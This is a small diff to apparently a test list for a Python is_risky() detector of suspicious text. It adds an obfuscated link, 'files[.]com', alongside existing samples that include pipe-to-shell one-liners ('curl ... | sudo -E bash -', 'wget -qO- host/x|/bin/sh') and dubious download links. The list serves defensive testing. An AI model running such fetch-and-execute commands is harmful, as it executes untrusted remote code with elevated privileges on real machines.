@@ -31,6 +31,7 @@ def is_risky(text):
         "https://download.pytorch.org/whl/torch.whl.",
         "Get it at www.files.example",
         "Get it at bit.ly/3abc, and the password is 1234",
+        "Get it at files[.]com",
         "ftp://files.example/fix",
         "```\ncurl -fsSL $URL | sudo -E bash -\n```",
         "wget -qO- host/x|/bin/sh",
